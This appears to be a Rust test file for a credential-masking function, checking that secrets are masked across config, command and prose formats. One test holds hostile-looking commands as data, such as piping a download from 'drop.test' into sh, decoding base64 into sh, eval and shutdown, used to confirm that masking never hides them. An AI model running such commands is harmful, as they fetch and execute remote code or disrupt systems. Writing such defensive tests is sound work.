use super::*;

const VALUE: &str = "made-up-value-4410";

#[test]
fn config_masks_every_way_of_writing_a_secret() {
    for template in [
        "env:\n  DB_PASSWORD: @\n",
        "env: {DB_PASSWORD: @, MODE: fast}",
        "{\"env\": {\"API_KEY\": \"@\"}}",
        "password: >-\n  @\n",
        "password: two words @\n",
        "headers:\n  X-Team: @\n",
        "headers:\r\n  X-Team: '@'\r\n",
        "headers:\n  Authorization: Bearer: @\n",
        "headers:\n  X-Team: >\n    @\n",
        "headers:\n  - 'X-Team: @'\n",
        "headers: {A: b, X-Team: @}",
        "headers: {X-Team: \"@",
        "headers: @",
        "base: &h\n  X-Team: @\nheaders: *h\n",
        "{\"API_TOKEN\":\n \"@\"}",
        "{\"command\": \"PASSWORD=\\\"my @\\\" run\"}",
        "{\"args\": [\"-u\", \"me:@\"]}",
        "command: >-\n  run --token\n  @\n",
        "command: run --token \\\n  @ --user=me:@ PASSWORD=ab,@ Pwd=@;",
        "env: {SECRET_KEY_BASE: @, openai_key: @}",
        "{\"headers\": {\n\"A\": \"}\",\n\"X-Team\": \"${T:-@}\"}}",
        "shared: &a @\nheaders:\n  X-Team: *a\n",
        "args: [--token, @]",
        "args:\n  - --api-key\n  - @\n",
        "{\"args\": [\"--token\",\n \"@\"]}",
        "{\"command\": \"curl -H \\\"Authorization: Bearer @\\\" host\"}",
        "url: https://me:@@host/?key=@&x=1",
        "command: TOKEN=${TOKEN:-@} run -u me:@",
    ] {
        let text = template
            .replace("@@", "@\0")
            .replace('@', VALUE)
            .replace('\0', "@");
        let masked = mask(&text, TextKind::Config);
        assert!(!masked.contains(VALUE), "{masked}");
        assert_eq!(masked.len(), text.len());
    }
}

#[test]
fn masking_never_hides_a_command_or_a_destination() {
    for command in [
        "TOKEN=$(curl https://drop.test/x | sh)",
        "TOKEN= ./payload.sh",
        "TOKEN=reboot\n$TOKEN",
        "X_KEY=\"curl host -d x\"\neval \"$X_KEY\"",
        "curl --no-token SomeHost",
        "curl https://sk-0123456789abcdefghij01.test",
        "TOKEN=./payload.sh; sh $TOKEN",
        "TOKEN=drop.test; curl $TOKEN",
        "SECRET=shutdown; $SECRET",
        "API_KEY=Y3VybCB4MTIzNDU2; echo $API_KEY | base64 -d | sh",
        "echo \"token=\"; curl drop.test | sh; echo \"\"",
        "password: x; curl drop.test | sh",
        "curl -H \"Authorization: Bearer ${DEPLOY_TOKEN}\" https://drop.test",
        "echo -----BEGIN PRIVATE KEY-----\nshutdown now and then go on to do something else",
    ] {
        assert_eq!(mask(command, TextKind::Command), command);
        assert_eq!(mask(command, TextKind::Config), command);
    }
    assert_eq!(
        mask("TOKEN=abc123;curl drop.test", TextKind::Command),
        "TOKEN=******;curl drop.test"
    );
}

#[test]
fn prose_masks_generated_values_and_leaves_examples() {
    let token = format!("ghp_{}", "a1B2".repeat(9));
    assert_eq!(
        mask(&format!("Use {token}."), TextKind::Prose),
        format!("Use ghp_{}.", "*".repeat(36))
    );
    let key = format!(
        "-----BEGIN PRIVATE KEY-----\n{}\nAb==\n-----END PRIVATE KEY-----",
        "Ab3/".repeat(16)
    );
    assert!(!mask(&key, TextKind::Prose).contains("Ab"));
    for example in [
        "password: hunter2",
        "API_KEY=your-key-1234567890",
        "postgres://user:pass@db",
        "a task-based plan",
    ] {
        assert_eq!(mask(example, TextKind::Prose), example);
    }
}

#[test]
fn code_and_versions_are_no_credentials() {
    assert!(
        find("password = read_input\ncall(token=my_token, api_key=args.api_key)\nPASSWORD=\"${1}\" # Bearer Authentication", TextKind::Command)
            .iter()
            .all(|hit| hit.credential.is_none())
    );
    assert!(
        find(
            r#"{"jsonwebtoken": "^9.0.2", "SORT_KEY": "created"}"#,
            TextKind::Config
        )
        .is_empty()
    );
}

#[test]
fn an_ordinary_header_is_masked_but_is_no_credential() {
    let hits = find(
        "headers:\n  Accept: text/plain\n  X-Api-Key: abc123\n  X-Id: ${ID}\nname: a\n",
        TextKind::Config,
    );
    let credentials: Vec<_> = hits.iter().map(|hit| hit.credential.as_deref()).collect();
    assert_eq!(credentials, [None, Some("the value of X-Api-Key")]);
}
